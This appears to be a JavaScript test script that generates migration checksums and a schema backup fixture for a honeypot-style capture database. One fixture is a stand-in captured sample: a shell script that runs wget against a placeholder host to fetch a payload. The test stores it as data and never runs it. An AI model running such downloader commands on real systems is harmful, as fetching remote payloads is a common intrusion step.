// Saves the checksum of each new migration, and a small backup of the latest schema. It never changes an existing file.
// After editing a migration that is not released yet, delete its files in test/fixtures/store and run this again.
import { existsSync, mkdirSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import t from 'tap';
import { backup } from '../../db/admin/backup.js';
import { keepCaptures } from '../../db/admin/captures.js';
import { readSample } from '../../domain/captures/sample.js';
import { hashKey } from '../../db/admin/keys.js';
import { MIGRATIONS } from '../../db/schema/migrations/index.js';
import { setSensor } from '../../db/admin/sensors.js';
import { republish } from '../../db/admin/republish.js';
import { locateGenerated } from '../../ingest/demo/traffic.js';
import { importFiles, recorded, showing } from './captures.js';
import { checksum, FIXTURE_EVENTS, FIXTURE_KEY, FIXTURES, HASH } from './fixtures.js';
import { importEvents, sessionEvents, startService, storeWith } from './service.js';

mkdirSync(FIXTURES, { recursive: true });
for (const [index, script] of MIGRATIONS.entries()) {
  const pin = join(FIXTURES, `migration-${index + 1}.sha256`);
  if (!existsSync(pin)) writeFileSync(pin, `${checksum(script)}\n`);
}

const name = join(FIXTURES, `schema-${MIGRATIONS.length}`);
t.setTimeout(600_000);
t.test(`${name}.backup`, { skip: existsSync(`${name}.backup`) && 'exists' }, async (t) => {
  const database = await storeWith(t, FIXTURE_EVENTS);
  await importEvents(
    database,
    sessionEvents('bbbbbbbb', [recorded('tty')], { src_ip: '2001:db8::1', timestamp: '2025-10-27T00:00:00Z' }),
  );
  await importFiles(database, { tty: showing('2025-10-27T00:00:00Z', '$ ', '\x1b[1mé\n') });
  const sample = await readSample([Buffer.from('#!/bin/sh\nwget http://example.com/y\n')], false);
  await keepCaptures(
    database,
    { samples: [{ ...sample, file: { ...sample.file, sha256: HASH } }], recordings: [] },
    locateGenerated,
  );
  await setSensor(database, 'frankfurt-1', { name: 'published', address: '192.0.2.77', hide: ['198.51.100.99'] });
  await republish(database, locateGenerated);
  await database.sql`insert into api_keys (name, hash) values ('fixture', decode(${hashKey(FIXTURE_KEY)}, 'hex'))`;
  t.same(await backup(database, `${name}.backup`), { sessions: 3 });

  const { pagination } = await (await startService(t, database)).get('/changes');
  writeFileSync(`${name}.token`, `${pagination.nextCursor}\n`);
});
